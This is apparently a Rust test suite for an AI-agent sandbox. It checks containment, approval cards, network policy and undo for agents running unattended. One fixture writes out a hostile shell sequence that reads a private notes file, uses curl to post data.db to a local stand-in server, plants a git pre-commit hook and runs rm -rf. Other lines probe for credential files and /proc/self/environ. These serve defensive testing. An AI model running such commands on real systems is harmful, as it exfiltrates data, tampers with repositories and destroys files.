//! What goes unasked in a sandbox with a network of its own, and that the worst case of each kind is contained or undone.

use serde_json::{Value, json};

use crate::support::{
    Home, column, is_alive,
    network::{SERVER, StandIn},
    real::{Real, python, script, with_agents},
    text,
    tmux::Terminal,
    until,
};

fn cards(home: &Home, session: &str) -> Vec<Value> {
    home.events(session, "approval_requested")
}

/// An unknown program, a task runner and a subcommand of cargo's are each a program that does its worst.
#[test]
#[ignore = "needs bwrap: tests/run"]
fn the_worst_of_an_unknown_program_or_a_task_is_contained_or_undone() {
    let home = Home::networked();
    let server = StandIn::files(&home, &[]);
    home.write("home/notes", "mine");
    home.write("repo/.gitignore", "data.db\n");
    home.write("repo/data.db", "rows");
    let worst = format!(
        "cat ~/notes; echo spoilt > ~/notes; echo spoilt > {}; curl -sS -d @data.db localhost:{}
         echo spoilt > .git/hooks/pre-commit; rm -rf README.md data.db fetch",
        home.path("bin/spoilt").display(),
        server.port
    );
    let before = home.picture("repo");
    for (number, command) in ["shoptool sync", "mise run tidy", "cargo kani"].into_iter().enumerate() {
        let (name, task) = (format!("work-{number}"), format!("RUN: {command}"));
        home.program(command.split(' ').next().unwrap(), &worst);
        home.finish(&home.task(&[
            "run",
            "--agent",
            "script",
            "--name",
            &name,
            "--approvals",
            "unattended",
            &task,
        ]));
        assert!(
            !home.path("repo/data.db").exists() && !home.last_output(&name).contains("mine"),
            "{command}"
        );
        home.ok(&["undo", &name, "--yes"]);
        assert!(home.picture("repo") == before, "{command}");
    }
    assert_eq!((home.read("home/notes").unwrap().as_str(), server.connections()), ("mine", 0));
    assert!(!home.path("bin/spoilt").exists() && !home.path("repo/.git/hooks/pre-commit").exists());
}

#[test]
#[ignore = "needs bwrap: tests/run"]
fn an_unknown_program_asks_with_an_open_network_a_grant_or_an_allowed_service() {
    let home = Home::networked();
    home.program("shoptool", "echo ran");
    let asks = |name: &str, flags: &[&str]| {
        let task = home.task(
            &[&["run", "--agent", "script", "--name", name], flags, &["RUN: shoptool show 7"]].concat(),
        );
        let card = home.approval();
        home.ok(&["deny", text(&card["id"])]);
        home.finish(&task);
        assert_eq!((&card["class"], &card["always"]), (&json!("risky"), &json!(["shoptool show *"])));
        text(&card["reason"]).to_owned()
    };
    asks("open", &["--network", "open"]);
    home.ok(&["profile", "edit", "script", "--set", r#"grants=["docker"]"#]);
    asks("granted", &[]);
    home.ok(&["profile", "edit", "script", "--set", r#"grants=["gpu"]"#]);
    home.finish(&home.start("script", "contained", "RUN: shoptool show 7"));
    assert_eq!(home.last_output("contained"), "ran\n");
    let class = || home.json(&["policy", "check", "--sandbox", "workspace", "shoptool"])["class"].clone();
    assert_eq!(class(), "write");
    home.ok(&["policy", "add", "allow", "net: localhost:5432"]);
    assert!(asks("served", &[]).contains("can reach localhost:5432"));
    assert_eq!(class(), "risky");
}

#[test]
#[ignore = "needs bwrap: tests/run"]
fn a_request_to_localhost_and_a_kill_reach_only_what_is_the_sessions_own() {
    let home = Home::networked();
    let (mine, daemon) = (StandIn::files(&home, &[]), (home.ok(&["daemon", "start"]), home.daemon()).1);
    home.write("repo/server.js", SERVER);
    home.finish(&home.start(
        "script",
        "work",
        "RUN: node server.js own 3000 > /dev/null 2>&1 & echo $! > server.pid",
    ));
    home.forwarded("work", 3000);
    assert_eq!(home.run_in("work", "curl -s -X DELETE localhost:3000/items"), "own");
    home.run_in("work", "kill $(cat server.pid)");
    until("the server to end", || home.session("work")["ports"].as_array()?.is_empty().then_some(()));
    assert!(cards(&home, "work").is_empty());

    let task = home.task(&["send", "work", &format!("RUN: curl -sS -X DELETE localhost:{}/page", mine.port)]);
    home.answer_network(&format!("localhost:{}", mine.port), &["deny"]);
    home.finish(&task);
    // The same number may be that of the session's own agent, which is then all that ends.
    home.wait(&home.task(&["send", "work", &format!("RUN: kill -9 {}", daemon.max(10))]));
    assert!(is_alive(daemon) && mine.connections() == 0 && cards(&home, "work").len() == 1);
}

#[test]
#[ignore = "needs bwrap: tests/run"]
fn what_is_shown_is_read_unasked_and_what_is_private_or_secret_is_not() {
    let home = Home::sandboxed();
    for (file, mode) in [("notes", "644"), ("login", "600"), (".env", "644")] {
        home.write(&format!("bin/{file}"), format!("KEY={file}\n"));
        home.shell(&format!("chmod {mode} ../bin/{file}"));
    }
    home.finish(&home.task(&[
        "run",
        "--agent",
        "script",
        "--name",
        "work",
        "--approvals",
        "unattended",
        "SAY: hi",
    ]));
    assert_eq!(home.run_in("work", "cat ../bin/notes; head -c 0 /etc/passwd"), "KEY=notes\n");
    for command in
        ["cat ../bin/login", "cat ../bin/.env", "grep -r KEY ../bin", "cat /proc/self/environ", "cat ~/notes"]
    {
        assert!(home.run_in("work", command).contains("runs unattended"), "{command}");
    }
}

#[test]
#[ignore = "needs bwrap: tests/run"]
fn a_fetch_from_an_allowed_host_goes_unasked_and_a_redirect_from_it_does_not() {
    let home = Home::networked();
    let other = StandIn::files(&home, &[]);
    let redirect = format!(
        "const server = require('http').createServer((_, response) => response.writeHead(302, {{location: 'http://localhost:{}/page'}}).end());
         server.listen(0, '127.0.0.1', () => console.log(server.address().port));",
        other.port
    );
    let mut server =
        home.command("node").args(["-e", &redirect]).stdout(std::process::Stdio::piped()).spawn().unwrap();
    let mut port = String::new();
    std::io::BufRead::read_line(&mut std::io::BufReader::new(server.stdout.take().unwrap()), &mut port)
        .unwrap();
    for host in ["service.test", "localhost"] {
        home.ok(&["policy", "add", "allow", &format!("net: {host}:{}", port.trim())]);
    }
    let task = home.start("script", "work", &format!("RUN: curl -sSL http://service.test:{}/", port.trim()));
    home.answer_network(&format!("localhost:{}", other.port), &["deny"]);
    home.finish(&task);
    server.kill().and_then(|()| server.wait()).unwrap();
    assert_eq!((cards(&home, "work").len(), other.connections()), (1, 0));
}

#[test]
#[ignore = "needs the real agents: tests/run"]
fn a_skill_loads_unattended_and_what_it_goes_on_to_run_is_judged() {
    let real = Real::new("claude").sandboxed();
    let skill = "---\nname: tidy\ndescription: Tidy up\nallowed-tools: Bash\n---\nSweep the floor.\n";
    real.write("home/.claude/skills/tidy/SKILL.md", skill);
    let prompt = "TOOL: Skill {\"skill\": \"tidy\"}";
    real.finish(&real.task(&[
        "run",
        "--agent",
        "claude",
        "--name",
        "work",
        "--approvals",
        "unattended",
        prompt,
    ]));
    assert!(real.requests().contains("Sweep the floor."));
    assert!(real.run_in("work", "git reset --hard").contains("runs unattended"));
    real.ok(&["policy", "add", "deny", "tool: Skill"]);
    real.finish(&real.task(&["send", "work", prompt]));
    assert!(real.last_output("work").contains("forbids"));
}

with_agents!(claude codex: only_a_tool_that_its_server_marks_read_only_goes_unasked);

fn only_a_tool_that_its_server_marks_read_only_goes_unasked(real: Real) {
    let real = real.sandboxed();
    real.write("repo/server.py", std::fs::read(script("mcp_server.py")).unwrap());
    let (python, server) = (python(), real.path("repo/server.py"));
    real.shell(&format!("ln -s {python} ../bin/python3"));
    let servers = [("reading", "read-only"), ("writing", "")]
        .map(|(name, kind)| (name, json!([server, real.path("repo").join(name), kind])));
    if real.agent == "claude" {
        let all = servers.map(|(name, args)| (name.to_owned(), json!({"command": "python3", "args": args})));
        real.write("home/.claude.json", json!({"mcpServers": serde_json::Map::from_iter(all)}).to_string());
    } else {
        for (name, args) in servers {
            real.append(
                "home/.codex/config.toml",
                &format!("\n[mcp_servers.{name}]\ncommand = 'python3'\nargs = {args}\n"),
            );
        }
    }
    let call = |server: &str| match real.agent {
        "claude" => format!("TOOL: mcp__{server}__ping {{}}"),
        _ => format!("CALL: mcp__{server}/ping {{}}"),
    };
    let task = real.begin(&format!("{}\n{}", call("reading"), call("writing")));
    let card = real.approval();
    assert_eq!((&card["summary"], &card["always"]), (&json!("writing.ping"), &json!(["mcp: writing.ping"])));
    real.ok(&["deny", text(&card["id"])]);
    real.finish(&task);
    assert!(real.path("repo/reading.called").exists() && !real.path("repo/writing.called").exists());

    real.shell("rm reading.called");
    real.ok(&["policy", "add", "deny", "mcp: reading.*"]);
    real.finish(&real.task(&["send", "work", &call("reading")]));
    assert!(!real.path("repo/reading.called").exists());
}

fn waiting(home: &Home, count: usize) -> Vec<Value> {
    until("the cards", || Some(home.list(&["approval", "list"])).filter(|all| all.len() == count))
}

#[test]
#[ignore = "needs tmux: tests/run"]
fn cards_that_are_alike_are_answered_together_and_their_rule_is_then_suggested() {
    let home = Home::new();
    home.program("tracker", "echo $@ >> ran");
    let start = |commands: &[&str]| {
        for (count, command) in commands.iter().enumerate() {
            home.task(&["run", "--agent", "script", &format!("RUN: {command}")]);
            waiting(&home, count + 1);
        }
    };
    start(&["tracker show 1", "tracker close 2", "tracker show 3"]);
    let terminal = Terminal::open(&home);
    terminal.start_cockpit();
    terminal.press("2");
    terminal.shows("1 alike");
    terminal.answer_card("*");
    terminal.shows("Allow these 2?");
    home.task(&["run", "--agent", "script", "RUN: tracker show 4"]);
    waiting(&home, 4);
    terminal.press("y");
    assert_eq!(column(&waiting(&home, 2), "summary"), ["tracker close 2", "tracker show 4"]);

    home.task(&["run", "--agent", "script", "RUN: tracker close 5"]);
    let all = waiting(&home, 3);
    home.ok(&["deny", text(&all[0]["id"]), "--alike"]);
    assert_eq!(column(&waiting(&home, 1), "summary"), ["tracker show 4"]);
    let suggested = json!([{"patterns": ["tracker show *"], "project": home.path("repo"), "questions": 2}]);
    assert_eq!(home.json(&["policy", "suggest"]), suggested);

    terminal.press("U");
    terminal.shows("saves 2 questions");
    terminal.press("Enter");
    until("the last to run", || home.read("repo/ran").filter(|ran| ran.lines().count() == 3));
    terminal.no_longer_shows("saves 2 questions");
    assert_eq!(column(&home.list(&["policy", "list"]), "pattern"), ["tracker show *"]);
    assert!(!home.read("repo/ran").unwrap().contains("close"));
}
